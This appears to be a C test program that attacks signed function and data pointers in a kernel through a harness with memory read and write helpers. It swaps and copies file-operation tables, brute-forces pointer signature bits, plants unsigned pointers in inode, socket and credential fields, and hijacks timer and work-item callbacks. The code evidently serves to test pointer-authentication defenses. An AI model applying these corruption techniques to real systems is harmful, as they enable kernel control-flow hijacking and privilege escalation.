// SPDX-License-Identifier: MIT OR Apache-2.0
/*
 * Attacks on signed function and data pointers.
 */
#define _GNU_SOURCE
#include <sys/socket.h>
#include <sys/stat.h>

#include "victim.h"

/* The address of a member of what @fd refers to. */
static unsigned long locate(int fd, const char *member)
{
	poke(variable("fd"), fd);
	run("locate");
	return get(member);
}

static bool reads_nothing(int fd)
{
	char byte;

	return read(fd, &byte, 1) == 0;
}

/* Has a child use @fd while @member holds @value, and returns whether @use succeeds. */
static bool try_value(int fd, const char *member, unsigned long value, bool (*use)(int fd))
{
	unsigned long address = locate(fd, member), old = peek(address);
	pid_t child;
	bool used;

	poke(address, value);
	child = start_child();
	if (!child)
		_exit(!use(fd));
	used = ends_cleanly(child);
	poke(address, old);
	return used;
}

/* These make /dev/zero behave as /dev/null. */
static bool swap_f_op(const char *unused)
{
	return try_value(open("/dev/zero", O_RDONLY), "f_op", address_of("null_fops"), reads_nothing);
}

static bool copy_f_op(const char *unused)
{
	unsigned long other = peek(locate(open("/dev/null", O_RDONLY), "f_op"));

	return try_value(open("/dev/zero", O_RDONLY), "f_op", other, reads_nothing);
}

static bool guess_f_op(const char *count)
{
	unsigned long table = address_of("null_fops") & ~STRIP(0);
	int fd = open("/dev/zero", O_RDONLY);

	for (long guess = 1; guess <= atol(count); guess++) {
		printf("guess %ld\n", guess);
		if (try_value(fd, "f_op", table | 1UL << 55 | guess << 48, reads_nothing))
			return true;
	}
	return false;
}

static bool use_i_op(int fd)
{
	struct stat status;

	return !fstat(fd, &status);
}

static bool use_i_fop(int fd)
{
	return open("/tmp/victim", O_RDONLY) >= 0;
}

static bool use_socket_ops(int fd)
{
	struct sockaddr address;

	return !getsockname(fd, &address, &(socklen_t){ sizeof(address) });
}

/* Puts a valid pointer with no signature in a member, and uses it. */
static bool unsign(const char *member)
{
	bool is_socket = !strcmp(member, "socket_ops");
	int fd = is_socket ? socket(AF_UNIX, SOCK_STREAM, 0) : creat("/tmp/victim", 0600);
	unsigned long value = STRIP(peek(locate(fd, member)));
	pid_t child;

	if (strcmp(member, "f_cred"))
		return try_value(fd, member, value,
				 is_socket ? use_socket_ops : strcmp(member, "i_op") ? use_i_fop : use_i_op);

	/* The last close uses it. */
	child = start_child();
	if (!child) {
		fd = open("/tmp/victim", O_RDONLY);
		poke(locate(fd, member), value);
		_exit(close(fd));
	}
	return ends_cleanly(child);
}

/* Replaces the function of a work item, a timer or an hrtimer. */
static bool replace_callback(const char *member)
{
	pid_t child;

	poke(get(member), variable("callback"));
	child = run_in_child("callbacks");
	return await("hijacked", child);
}

int main(int argc, char **argv)
{
	static const struct attack attacks[] = {
		{ "swap-f-op", swap_f_op },
		{ "copy-f-op", copy_f_op },
		{ "guess", guess_f_op },
		{ "unsign", unsign },
		{ "callback", replace_callback },
		{ }
	};

	return run_attack(attacks, argc, argv);
}
